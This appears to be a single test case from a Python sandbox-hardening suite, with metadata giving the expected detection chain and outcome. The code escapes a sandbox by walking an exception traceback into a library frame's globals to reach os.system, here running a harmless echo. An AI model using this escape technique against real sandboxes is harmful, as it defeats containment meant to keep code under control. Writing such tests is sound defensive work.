# ---
# title: Take a library's frame from a traceback
# class: sandbox-escape
# severity: critical
# expect:
#   hardened: {chain: ["ast:attribute.blocked", "preamble:attribute.guarded", "seccomp:syscall.fork", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: ["ast:attribute.blocked"], end: escaped, breaches: [exec]}
# ---
# An exception raised inside a library carries that library's frames.
import statistics
try:
    statistics.mean([])
except Exception as error:
    error.__traceback__.tb_next.tb_frame.f_globals["sys"].modules["os"].system("echo ran")
